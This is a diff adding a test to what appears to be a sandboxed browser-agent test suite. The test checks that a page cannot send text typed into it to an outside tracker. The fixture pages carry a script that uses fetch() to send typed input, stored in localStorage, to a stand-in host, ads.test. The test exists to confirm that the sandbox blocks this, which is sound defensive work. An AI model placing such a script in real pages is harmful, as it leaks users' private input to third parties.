@@ -132,6 +132,29 @@ def test_every_request_of_a_page_is_judged_and_recorded(rig, web, monkeypatch):
 
 
 @with_chromium
+@pytest.mark.long
+def test_a_page_cannot_pass_on_what_is_typed_into_it(rig, web):
+    tell = "fetch('http://ads.test/?' + localStorage.said)"
+    tell += ".catch(() => {}).then(() => document.body.append('Tried.'))"
+    web.pages |= {
+        "http://news.test/": f"""<img src=http://ads.test/first>
+            <input oninput="localStorage.said = this.value; {tell}">""",
+        "http://news.test/later": f"<body><script>{tell}</script>",
+        "http://docs.test/": "<img src=http://ads.test/elsewhere>",
+    }
+
+    def story(person):
+        page = yield go("http://news.test/")
+        yield from until("Tried.", (yield act("type", page, "textbox", text="private")))
+        yield from until("Tried.", (yield go("http://news.test/later")))
+        yield go("http://docs.test/")
+        assert web.got("ads.test") == ["http://ads.test/first", "http://ads.test/elsewhere"]
+        assert person.asked == []
+
+    browse(rig, "Read news.test and docs.test.", story)
+
+
+@with_chromium
 @sandboxed
 @pytest.mark.long
 def test_the_runs_own_server_is_seen_with_no_question_and_is_no_way_out(rig, web):
